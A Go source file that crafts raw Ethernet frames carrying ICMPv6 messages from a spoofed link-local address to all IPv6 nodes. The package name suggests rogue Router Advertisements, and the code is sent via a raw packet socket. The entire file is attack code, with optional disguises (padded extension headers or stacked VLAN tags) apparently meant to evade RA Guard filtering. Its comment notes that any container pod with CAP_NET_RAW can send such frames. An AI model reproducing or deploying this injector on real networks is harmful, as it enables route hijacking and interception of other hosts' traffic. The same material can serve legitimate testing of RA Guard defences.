package ra

import (
	"encoding/binary"
	"net"
	"slices"

	"golang.org/x/net/icmp"
	"golang.org/x/sys/unix"
)

// sendFrame goes around the sender's IP stack, as any pod with CAP_NET_RAW can.
func sendFrame(link string, message *icmp.Message, disguise Disguise) error {
	device, err := net.InterfaceByName(link)
	if err != nil {
		return err
	}
	source, allNodes := net.ParseIP("fe80::bad"), net.IPv6linklocalallnodes
	payload, err := message.Marshal(icmp.IPv6PseudoHeader(source, allNodes))
	if err != nil {
		return err
	}
	next, tags := byte(unix.IPPROTO_ICMPV6), []byte(nil)
	switch disguise {
	case Headers:
		padding := []byte{0, 1, 4, 0, 0, 0, 0}
		payload = slices.Concat([]byte{unix.IPPROTO_DSTOPTS}, padding, []byte{next}, padding, payload)
		next = unix.IPPROTO_HOPOPTS
	case Tags:
		tags = []byte{0x88, 0xa8, 0, 0, 0x81, 0, 0, 0, 0x81, 0, 0, 0}
	}
	frame := slices.Concat[[]byte](
		[]byte{0x33, 0x33, 0, 0, 0, 1}, device.HardwareAddr, tags, []byte{0x86, 0xdd},
		binary.BigEndian.AppendUint16([]byte{0x60, 0, 0, 0}, uint16(len(payload))), []byte{next, 255}, source, allNodes, payload,
	)
	socket, err := unix.Socket(unix.AF_PACKET, unix.SOCK_RAW, 0)
	if err != nil {
		return err
	}
	defer unix.Close(socket)
	return unix.Sendto(socket, frame, 0, &unix.SockaddrLinklayer{Ifindex: device.Index})
}
